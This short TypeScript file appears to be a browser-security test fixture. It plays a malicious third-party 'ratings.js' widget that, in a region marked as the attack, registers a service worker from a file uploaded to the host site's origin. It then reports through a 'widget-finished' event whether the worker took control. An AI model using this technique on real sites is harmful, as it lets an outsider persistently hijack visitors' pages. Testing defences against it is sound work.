// Served by the outsider as ratings.js.

async function plantWorker(): Promise<string> {
  // #region attack
  // A worker must come from the site's own origin, so the widget names an uploaded file.
  const { serviceWorker } = navigator;
  const inControl = new Promise((resolve) =>
    serviceWorker.addEventListener('controllerchange', resolve),
  );
  await serviceWorker.register('attachment.js', { type: 'module' });
  // #endregion
  if (!serviceWorker.controller) await inControl;
  return 'installed';
}

void plantWorker()
  .catch((error: Error) => error.name)
  .then((detail) => document.dispatchEvent(new CustomEvent('widget-finished', { detail })));
